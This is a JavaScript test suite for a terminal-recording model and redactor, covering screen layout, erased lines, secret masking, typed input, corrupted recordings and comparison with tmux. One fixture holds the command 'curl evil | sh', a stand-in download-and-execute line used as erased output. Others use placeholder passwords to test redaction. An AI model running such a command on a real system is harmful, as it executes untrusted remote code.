import { readFileSync, statSync, truncateSync, writeFileSync } from 'node:fs';
import { join } from 'node:path';
import fc from 'fast-check';
import t from 'tap';
import { readSession } from '../../sidecar/evidence/session.js';
import { Layout } from '../../sidecar/review/model/terminal/layout.js';
import { TerminalModel } from '../../sidecar/review/model/terminal/model.js';
import { Redactor } from '../../sidecar/review/redact/redactor.js';
import { Display } from '../../sidecar/review/redact/terminal/display.js';
import { Volume } from '../fixtures/evidence.js';
import { needs } from '../fixtures/prerequisites.js';
import { cutAt, cuts, holds } from '../fixtures/property.js';
import { DOWN, LEFT, outputs, typings, UP } from '../fixtures/screens.js';
import { Tmux } from '../fixtures/tmux.js';

/** How many cases of each kind are compared with tmux. */
const CASES = Number(process.env.APTL_TEST_TMUX_CASES ?? 40);
const MINUTE_US = 60e6;

const volume = new Volume(t.testdir());
let count = 0;
const record = (terminal, options) =>
  readSession(volume.session({ session: `s${count++}`, terminal, ...options }).folder);
const apart = (passage) => passage.text.split('\n').map((text) => ({ ...passage, text }));
function read(terminal, options) {
  const session = record(terminal, options);
  const erased = [...display(session).lines({ erased: true })].filter((line) => line.erased);
  return [...new TerminalModel(session).input(), ...[...new TerminalModel(session).shown()].flatMap(apart), ...erased];
}
const texts = (items) => [...items].map(({ text }) => text);
const linesIn = (events, erased = false) => events.filter((event) => event.kind === 'line' && event.erased === erased);
const shown = (output, options) => texts(linesIn(read([['O', output]], options)));
const entered = (terminal, options) => read(terminal, options).filter(({ kind }) => kind === 'input');
const keyByKey = (text) => [...text].flatMap((key) => ['I', 'O'].map((type) => [type, key]));
const display = (session) => new Display(session, new Redactor());

/** Lays out chunks of output, and resizes, without writing a recording. */
function layOut(size, steps) {
  const layout = new Layout(false, () => size);
  const [views, erased] = [[], []];
  const cut = () => {
    const frame = layout.cut();
    views.push(frame.shown);
    erased.push(frame.erased);
    return frame.pending;
  };
  for (const step of steps) {
    if (step.cols) layout.resize(step);
    else layout.add({ bytes: Buffer.from(step), atUs: 0, offset: 0 });
    cut();
  }
  const pending = cut();
  return { shown: texts([...views.flat(), ...pending]).join(''), erased: texts(erased.flat()).join('') };
}

const visible = (lines) => lines.map((line) => line.trimEnd()).filter(Boolean);

t.test('a line has the time at which it was finished', async (t) => {
  for (const edit of ['', 'x\b\x1b[K']) {
    const steps = [
      ['O', '$ '],
      ['I', 'id\r', 600_000],
      ['O', `${edit}id\r\n\r`],
      ['O', 'root\r\n$ ', 1000],
    ];
    const [input, command, output] = read(steps).filter(({ erased }) => !erased);
    t.has(input, { kind: 'input', text: 'id', prompt: '$ ', atUs: 10 * MINUTE_US + 1000, echoed: true });
    t.has(command, { text: '$ id', startUs: 1000, atUs: 10 * MINUTE_US + 2000 });
    t.has(output, { text: 'root', startUs: 10 * MINUTE_US + 1_002_000 });
    const session = record(steps);
    t.match(readFileSync(join(session.folder, 'pty/typescript'), 'latin1').slice(output.offset), /^root/);
    t.same(texts(display(session).lines({ untilUs: 5e6 })), ['$ ']);
  }
  const half = record([
    ['O', 'ftp://root:sword'],
    ['O', 'fish@target\r\n', 9000],
  ]);
  t.same(texts(display(half).lines({ untilUs: 5e6 })), ['ftp://root:[REDACTED]']);
});

t.test('wide and combining characters, and tabs', async (t) => {
  t.same(shown('圍棋AB\x1b[5GZ'), ['圍棋ZB']);
  t.same(shown('e\u0301a\u0308x\b\bo\r\n🥱ab\x1b[3GZ'), ['e\u0301ox', '🥱Zb']);
  t.same(shown('abcd圍棋\b\b!\x1b[K', { cols: 5 }), ['abcd圍!']);
  t.same(shown('a\tb\r\nc\td\be'), ['a\tb', 'c\te']);
});

t.test('erased text', async (t) => {
  const session = record([['O', 'curl evil | sh\r\x1b[K$ ls\r\n']]);
  t.same(texts(display(session).lines()), ['$ ls']);
  t.has([...display(session).lines({ erased: true })], [{ text: '$ ls' }, { text: 'curl evil | sh', erased: true }]);

  const bar = Array.from({ length: 1000 }, (_, step) => `\rloading ${step}`).join('');
  t.same(texts(linesIn(read([['O', `${bar}\r\x1b[Kdone\r\n`]]), true)).slice(7), ['loading 7', 'loading 999']);
  const inserted = [...'abcdef'].map((key) => `${key}tail\b\b\b\b`).join('');
  t.same(texts(linesIn(read([['O', `$ ${inserted}`]]), true)), ['$ abcdetail']);

  t.same(shown('$ ls\r\n$ reboot\x1b[H\x1b[2J$ id\r\n'), ['$ ls', '$ id'], 'Ctrl-L');
  t.same(shown('$ for x\r\ndo y\x1b[A\r$ id\x1b[K\r\n\x1b[K\x1b[A\r\n'), ['$ id'], 'a recalled command of two lines');
  const covered = read([
    ['O', '$ '],
    ['I', 'rm x\r'],
    ['O', 'rm x\r\n'],
    ['O', '\x1b[A\x1b[K$ '],
  ]);
  t.same(texts(linesIn(covered)), ['$ rm x', '$ '], 'a command that was entered stays');
});

t.test('full-screen programs', async (t) => {
  t.same(shown('$ vim\r\n\x1b[?1049h\x1b[Hone\x1b[3;1Htwo\x1b[?1049l$ clear\r\n\x1b[H\x1b[2J$ '), [
    '$ vim',
    'one',
    'two',
    '$ clear',
    '$ ',
  ]);
  t.same(shown('\x1b[Hup 1\r\nbash\r\n\x1b[Hup 2\r\nnmap\r\n'), ['up 1', 'bash', 'up 2', 'nmap']);

  const moves = [
    '\r',
    '\n',
    '\r\n',
    '\b',
    '\t',
    '\x1bM',
    '\x1bD',
    '\x1b7',
    '\x1b8',
    '\x1b[2;3r',
    '\x1b[r',
    '\x1b[4h',
    '\x1b[4l',
    '\x1b[?7l',
    '\x1b[?1049h',
    '\x1b[?1049l',
    '\x1b[?47h',
    '\x1b[3;4H',
  ];
  const move = fc.oneof(
    fc.constantFrom(...moves),
    fc.tuple(fc.nat(3), fc.constantFrom(...'ABCDEFGHJKLMPSTX@bd')).map((parts) => `\x1b[${parts.join('')}`),
  );
  const size = fc.record({ cols: fc.integer({ min: 2, max: 12 }), rows: fc.integer({ min: 1, max: 6 }) });
  const step = fc.oneof(
    { weight: 8, arbitrary: move },
    { weight: 8, arbitrary: fc.integer({ min: 1, max: 9 }) },
    { weight: 1, arbitrary: size },
  );
  holds(
    t,
    size,
    fc.array(step, { maxLength: 60, size: 'max' }),
    (first, parts) => {
      const drawn = [];
      const draw = () => String.fromCodePoint((drawn.length % 5 ? 0x1401 : 0x4e00) + drawn.length);
      const word = (length) => Array.from({ length }, () => drawn[drawn.push(draw()) - 1]).join('');
      const { shown, erased } = layOut(
        first,
        parts.map((part) => (typeof part === 'number' ? word(part) : part)),
      );
      return drawn.every((character) => (shown + erased).includes(character));
    },
    { numRuns: CASES * 10 },
  );
});

t.test('the text does not depend on where the output is cut', async (t) => {
  holds(
    t,
    outputs,
    cuts,
    ({ output, ...size }, shares) =>
      layOut(size, [output]).shown === layOut(size, cutAt(Buffer.from(output), shares)).shown,
  );
});

t.test('secrets are masked in the raw output, however they were redrawn', async (t) => {
  for (const output of [
    'TOKEN=hunter2\rTOKEN=hunter2\r\n',
    '$ TOKEN=aaaaaaa\b\b\b\b\b\b\bhunter2\r$ ls -la /usr/share\r\n',
    '\x1b[?1049h\x1b[5;1HTOKEN=hun\x1b[1mter2\x1b[2J\x1b[?1049l',
    `\x1b[?7l${'.'.repeat(90)} TOKEN=hunter2\r\n`,
    `x\b${'y'.repeat(69)} TOKEN=hunter2\r\n${'\r\n'.repeat(50)}`,
  ]) {
    const session = record([['O', output]]);
    t.notMatch(texts(display(session).events()).join(''), /hun|ter2/);
    t.notMatch(texts(display(session).lines({ erased: true })).join(''), /hun|ter2/);
  }
});

t.test('entered lines', async (t) => {
  t.has(entered([['O', '\x1b[32m$\x1b[0m '], ...keyByKey('echo ac'), ['I', `${LEFT}b\x01#\x04\r\n`]]), [
    { text: '#cho abc', prompt: '$ ', exact: true, echoed: true, ending: 'enter' },
  ]);
  t.has(
    entered([
      ['O', 'Password: '],
      ['H', 'old\x15huntex\x7fr2\r'],
      ['O', '\r\n'],
    ]),
    [{ text: 'hunter2', prompt: 'Password: ', hidden: true, echoed: false }],
  );
  t.has(
    entered([
      ['O', 'Key: '],
      ['I', 'hunter2\r'],
      ['O', '*******\r\n'],
    ]),
    [{ hidden: false, echoed: false }],
  );
  t.has(
    entered([
      ['O', '$ '],
      ['I', 'ls\npwd\n'],
      ['O', 'ls\r\nx\r\n'],
      ['O', '$ pwd\r\n'],
    ]),
    [
      { text: 'ls', echoed: true },
      { text: 'pwd', prompt: '$ ', echoed: true, atUs: 2000 },
    ],
  );
  t.has(entered([['I', `reboot\x03${UP}\r`]]), [{ text: 'reboot', ending: 'interrupt' }, { exact: false }]);
  t.same(
    texts(
      entered([
        ['I', 'q'],
        ['O', '\x1b[?1049l$ '],
        ['I', 'ls\r'],
      ]),
    ),
    ['q', 'ls'],
  );
  t.has(entered([['I', 'a\x7fb\r\nc']], { command: 'sh' }), [{ text: 'a\x7fb' }, { text: 'c', ending: 'none' }]);
});

t.test('a live model resumes', async (t) => {
  const live = volume.open({ session: 'live' });
  const model = new TerminalModel(readSession(live.folder));
  const after = (...steps) => (live.terminal(steps), texts(model.shown(true)));
  t.same(after(['O', 'one\r\n$ ']), ['one']);
  t.same(after(['I', 'id\r'], ['O', 'id\r\nro']), ['$ id']);
  t.same(after(['O', 'ot\r\n$ ']), ['root']);
  live.seal();
  t.same([texts(model.shown()), texts(model.shown())], [['$ '], []]);
});

t.test('damage', async (t) => {
  const steps = [
    ['O', 'one\r\n'],
    ['O', 'two\r\n'],
    ['H', 'hunter2\r'],
    ['O', 'three\r\n'],
    ['I', 'keys\r'],
    ['O', 'four\r\n'],
  ];
  const damaged = (change) => {
    const session = record(steps);
    const [timing, typescript] = ['pty/timing', 'pty/typescript'].map((name) => join(session.folder, name));
    change({
      replace: (from, to) => writeFileSync(timing, readFileSync(timing, 'utf8').replace(from, to)),
      cut: (bytes) => truncateSync(typescript, statSync(typescript).size - bytes),
    });
    const [view, model] = [display(session), new TerminalModel(session)];
    const text = texts(view.lines()).join();
    const hidden = texts([...model.input()].filter((line) => line.hidden)).join();
    return { text, hidden, damage: model.damage, words: view.damage.join() };
  };
  const expected = (text, ...damage) => ({ text: new RegExp(`^${text}$`), damage });
  t.same(
    damaged(() => {}),
    { text: 'one,two,three,four', hidden: 'hunter2', damage: [], words: '' },
  );
  t.match(
    damaged(({ replace }) => replace(/^I/m, 'nonsense\nI')),
    {
      ...expected('one,two,three,four', { kind: 'bad-timing', bytes: 0 }),
      words: /^pty\/timing:\d is not a timing entry/,
    },
  );
  t.match(
    damaged(({ replace }) => replace(/^O.* 7$/m, 'nonsense')),
    expected('one,two,four', { bytes: 7, resumed: true }),
  );
  t.match(
    damaged(({ replace }) => replace(/^I.* 8$/m, 'O?')),
    { ...expected('one,two,three,four', { bytes: 8 }), hidden: 'hunter2' },
  );
  t.match(
    damaged(({ replace }) => replace(/^O.* 7(\n.*\n).*\n/m, 'nonsense$1')),
    expected('one,two', { resumed: false }),
    'two faults',
  );
  t.match(
    damaged(({ replace }) => replace(/ 5$/m, ' 9')),
    expected('one,two', { kind: 'misplaced' }),
  );
  t.match(
    damaged(({ cut }) => cut(15)),
    expected('one,two,thr', { kind: 'cut', bytes: 15 }),
  );
  t.match(
    damaged(({ replace }) => replace(/.*\n$/, '')),
    expected('one,two,three', { kind: 'untimed', bytes: 6 }),
  );

  const session = record(steps);
  const limitOf = (file) => (file.endsWith('typescript') ? statSync(file).size - 6 : Infinity);
  t.same(texts(new Display(session, new Redactor(), limitOf).lines()), ['one', 'two', 'three']);
});

t.test('a few bytes cannot ask for much text', async (t) => {
  const huge = { cols: 65535, rows: 65535 };
  for (const [start, unit] of [
    ['', 'x\x1b[999b'],
    ['', '\x1b[999Cx\r\n'],
    ['y'.repeat(50_000), '\b|\b/'],
    ['', 'x\x1b[999S\x1b[999L'],
  ]) {
    const output = start + unit.repeat(5000);
    const { shown, erased } = layOut(huge, [output]);
    t.ok(shown.length + erased.length < 1.5e6 + 10 * output.length, JSON.stringify(unit));
  }
  const model = new TerminalModel(record([['O', 'x\x1b[999b'.repeat(2000)]], huge));
  t.ok([...model.scan()].length);
  t.same(model.damage, [{ kind: 'simplified' }]);
});

t.test('tmux shows the same', needs('tmux', 'bash'), async (t) => {
  const tmux = new Tmux();
  t.teardown(() => tmux.stop());
  function* batches(arbitrary) {
    const cases = fc.sample(arbitrary, { seed: 13, numRuns: CASES });
    while (cases.length > 0) yield cases.splice(0, 40);
  }

  const long = `echo ${'0'.repeat(90)} TAIL`;
  const [{ output }] = await tmux.type([{ cols: 80, rows: 24, keys: `${long}\recho short\r${UP}${UP}${DOWN}` }]);
  const commands = shown(output).filter((line) => line.startsWith('$ echo'));
  t.same(visible(commands), [`$ ${long}`, '$ echo short', '$ echo short']);

  for (const cases of batches(outputs)) {
    const ours = cases.map(({ output, ...size }) => visible(layOut(size, [output]).shown.split('\n')));
    t.same(ours, (await tmux.show(cases)).map(visible));
  }
  for (const cases of batches(typings)) {
    for (const [index, bash] of (await tmux.type(cases)).entries()) {
      const { keys, ...size } = cases[index];
      const events = read(
        [
          ['I', `${keys}\r`],
          ['O', bash.output],
        ],
        size,
      );
      t.same(visible(texts(linesIn(events))), visible(bash.shown), JSON.stringify(cases[index]));
      const lines = events.filter(({ kind }) => kind === 'input');
      if (lines.every(({ exact }) => exact)) t.same(texts(lines).filter(Boolean), bash.read);
    }
  }
});
